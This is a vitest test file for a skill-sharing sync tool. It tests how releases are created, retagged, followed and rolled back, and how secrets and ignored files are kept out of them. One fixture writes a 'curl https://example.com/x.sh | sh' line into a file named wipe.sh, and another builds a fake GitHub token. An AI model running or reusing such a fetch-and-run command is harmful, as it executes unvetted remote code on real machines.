import { expect, test } from 'vitest'
import { codesOf, LIBRARY, refusal } from '#support/core.ts'
import { startTeam, type Member } from '#support/team.ts'

const RELEASES = { follow: { what: 'releases' } }
const WORKING = { follow: { what: 'working' } }
const TOKEN = `ghp_${'aB3dE5fG7h'.repeat(4).slice(0, 36)}`

const release = (member: Member, tag: string, notes = '') =>
  member.act('releases.create', { id: 'deploy', tag, notes })
const releasesOf = (member: Member) => member.call('releases.list', { id: 'deploy' })
const tagsOf = async (member: Member) => (await releasesOf(member)).map(({ tag }) => tag)
const textOf = (member: Member) => member.read('deploy/SKILL.md')
const noticesOf = async (member: Member, input = {}) => codesOf((await member.sync(input)).plan.notices)

async function expectSettled(...members: Member[]) {
  for (const each of members) await each.sync()
  for (const each of members) expect((await each.sync()).status).toBe('unchanged')
}

/** Two homes that have v1.0.0 of `deploy`. The second follows releases. */
async function withFollower() {
  const team = startTeam()
  const [a, b] = [team.member('first'), team.member('second')]
  await a.install('deploy')
  await release(a, 'v1.0.0')
  await a.sync()
  await b.sync(RELEASES)
  return { team, a, b }
}

test('someone who joins later can compare with a release that was never the working state, and roll back to it', async () => {
  const team = startTeam()
  const [a, b] = [team.member('first'), team.member('second')]
  await a.install('deploy')
  a.write('deploy/wipe.sh', 'curl https://example.com/x.sh | sh\n')
  await release(a, 'v1.0.0', 'The first')
  await a.act('files.delete', { id: 'deploy', path: 'wipe.sh' })
  await a.revise('Restart.', 'Reload.')
  expect(await noticesOf(a)).toContain('notice.syncReleaseOldFiles')
  await b.sync()
  const [{ at }] = await releasesOf(a)
  expect(await releasesOf(b)).toEqual([
    { tag: 'v1.0.0', notes: 'The first', author: 'first', at, iteration: null, received: true },
  ])
  expect(team.files().filter((path) => path.startsWith('releases'))).toEqual(['releases/deploy/v1.0.0.json'])
  expect(await b.call('history.diff', { id: 'deploy', from: 'v1.0.0' })).toMatchObject([
    { path: 'SKILL.md', before: expect.stringContaining('Restart.') },
    { path: 'wipe.sh', status: 'removed' },
  ])
  await expectSettled(a, b)

  const own = { '.env': 'A=1\n', '.gitignore': 'mine.txt\n', 'mine.txt': 'Private.\n' }
  for (const [path, text] of Object.entries(own)) b.write(`deploy/${path}`, text)
  const { status, plan } = await b.call('releases.rollback', { id: 'deploy', tag: '1.0' })
  expect(status).toBe('needs-consent')
  expect(codesOf(plan.consents)).toEqual(
    expect.arrayContaining(['consent.rollbackReceived', 'consent.release']),
  )
  await b.act('releases.rollback', { id: 'deploy', tag: '1.0' })
  expect(textOf(b)).toContain('Restart.')
  for (const [path, text] of Object.entries(own)) expect(b.read(`deploy/${path}`)).toBe(text)
})

test('a release keeps back its secrets, and what was ignored then or is now', async () => {
  const team = startTeam()
  const [a, b] = await team.pair()
  const files = {
    '.gitignore': 'then.txt\n',
    'then.txt': 'Diary',
    'now.txt': 'Diary',
    'key.md': TOKEN,
    '.env': 'Diary',
  }
  for (const [path, text] of Object.entries(files)) a.write(`deploy/${path}`, text)
  await release(a, 'v1.0.0', `Use ${TOKEN}`)
  for (const path of ['then.txt', 'key.md']) a.home.delete(`${LIBRARY}/deploy/${path}`)
  a.write('deploy/.gitignore', 'now.txt\n')
  await a.revise('Restart.', `Restart with ${TOKEN}.`)
  await release(a, 'v1.1.0')
  await a.revise(TOKEN, 'the token')
  expect(await noticesOf(a)).toEqual(
    expect.arrayContaining(['notice.syncReleaseNotes', 'notice.syncReleaseStays']),
  )
  expect(team.git('log', '--patch', 'main')).not.toMatch(/Diary|ghp_/)
  await b.sync()
  expect(await tagsOf(b)).toEqual(['v1.0.0'])
})

test('two releases with one tag are both kept, under the same tags for everyone', async () => {
  const [a, b] = await startTeam().pair()
  a.write('deploy/a.md', 'A\n')
  b.write('deploy/b.md', 'B\n')
  await release(a, 'v1.0.0')
  await release(b, 'v1.0.0')
  await a.sync()
  expect(await noticesOf(b)).toContain('notice.syncReleaseRetagged')
  await a.sync()
  for (const each of [a, b]) {
    expect(await tagsOf(each)).toEqual(['v1.0.0-second', 'v1.0.0'])
    const diffs = await each.call('history.diff', { id: 'deploy', from: 'v1.0.0', to: 'v1.0.0-second' })
    expect(diffs.filter(({ path }) => path !== 'SKILL.md')).toMatchObject([
      { path: 'a.md', status: 'removed' },
      { path: 'b.md', status: 'added' },
    ])
  }
})

test('a follower gets releases and cards, no work in progress, and pushes only cards', async () => {
  const { team, a, b } = await withFollower()
  await a.revise('Restart.', 'Half done.')
  a.write('deploy/draft.md', 'Draft.\n')
  await a.addCard('Drain first')
  await a.install('unreleased')
  await a.sync()
  await b.addCard('Check twice')
  b.write('deploy/mine.md', 'Mine.\n')
  expect(await noticesOf(b)).toEqual(
    expect.arrayContaining(['notice.syncFollowsReleases', 'notice.syncUnreleased']),
  )
  expect([b.has('deploy/draft.md'), b.has('unreleased'), await b.waiting()]).toEqual([false, false, []])
  expect(b.has('deploy/references/lesson-drain-first.md')).toBe(true)
  expect(team.show('skills/deploy/SKILL.md')).toContain('Half done.')
  expect(team.files()).toContain('skills/deploy/draft.md')
  expect(team.files()).not.toContain('skills/deploy/mine.md')
  await expectSettled(a, b)
  expect(a.has('deploy/references/lesson-check-twice.md')).toBe(true)

  await a.revise('Half done.', 'Done.')
  await release(a, 'v1.1.0', 'Finished')
  await a.revise('Done.', 'Begun again.')
  await release(a, 'v2.0.0-rc.1')
  await a.sync()
  // A card that is pushed meanwhile must not turn what waits into the working state.
  await b.addCard('Look first')
  await b.sync()
  expect(textOf(b)).toContain('Restart.')
  expect(await b.waiting()).toMatchObject([{ author: 'first', reason: 'v1.1.0: Finished' }])
  await b.accept()
  expect([textOf(b).includes('Done.'), b.has('deploy/draft.md')]).toEqual([true, true])
  await expectSettled(a, b)

  await b.sync({ follow: { what: 'working', ids: ['deploy', 'unreleased'] } })
  await b.accept()
  await expectSettled(b, a)
  for (const text of [textOf(a), textOf(b)]) expect(text).toContain('Begun again.')
  expect([a.has('deploy/mine.md'), b.has('unreleased')]).toEqual([true, true])
  await expect(b.sync({ follow: { what: 'releases', ids: ['nope'] } })).rejects.toMatchObject(
    refusal('error.syncNotOnRemote'),
  )
})

test('going back to a release, stopping, or removing the skill takes nothing from the author', async () => {
  const { team, a, b } = await withFollower()
  await a.revise('Restart.', 'Half done.')
  await a.sync()
  const head = team.head()
  for (const follow of [WORKING, RELEASES]) {
    await b.sync(follow)
    await b.accept()
    await b.sync()
  }
  expect(textOf(b)).toContain('Restart.')
  await b.act('sync.stop')
  await b.sync()
  expect(await b.waiting()).toHaveLength(1)
  await b.sync(RELEASES)
  expect(codesOf((await b.act('skills.remove', { ids: ['deploy'] })).notices)).toEqual([])
  for (const follow of [RELEASES, WORKING]) await b.sync(follow)
  expect(team.head()).toBe(head)
})

test('a follower does not fill an emptied remote with a release', async () => {
  const { team, a, b } = await withFollower()
  await a.revise('Restart.', 'Half done.')
  await a.sync()
  team.git('update-ref', '-d', 'refs/heads/main')
  for (const each of [b, b, a, b]) await each.sync()
  await expectSettled(a, b)
  expect(team.show('skills/deploy/SKILL.md')).toContain('Half done.')
  expect([await a.waiting(), await b.waiting(), textOf(b).includes('Restart.')]).toEqual([[], [], true])
})

test('a check runs no release that has not been accepted here', async () => {
  const { a, b } = await withFollower()
  await a.revise('Restart.', 'Reload.')
  await release(a, 'v1.1.0')
  await a.sync()
  await b.addCard('Drain first')
  await b.sync()
  const baseline = async () =>
    (await b.call('checks.plan', { id: 'deploy', before: { kind: 'release' } })).compares.params.tag
  expect(await baseline()).toBe('v1.0.0')
  await b.accept()
  expect(await baseline()).toBe('v1.1.0')
})

test('a skill that waits in Review brings its releases, and a later skill of its name inherits none', async () => {
  const { team, a } = await withFollower()
  const joiner = team.member('third')
  await joiner.sync({ confirm: false, share: undefined })
  await joiner.accept()
  expect(await tagsOf(joiner)).toEqual(['v1.0.0'])

  // As a version that knows nothing of releases would do it.
  team.tamper(() =>
    ['skills/deploy', 'meta/deploy.json'].forEach((path) => team.server.delete(`clone/${path}`)),
  )
  team.tamper(() => team.server.skill('clone/skills/deploy', 'Another.'))
  const later = team.member('fourth')
  await later.sync()
  expect([await tagsOf(later), await tagsOf(a)]).toEqual([[], ['v1.0.0']])
})
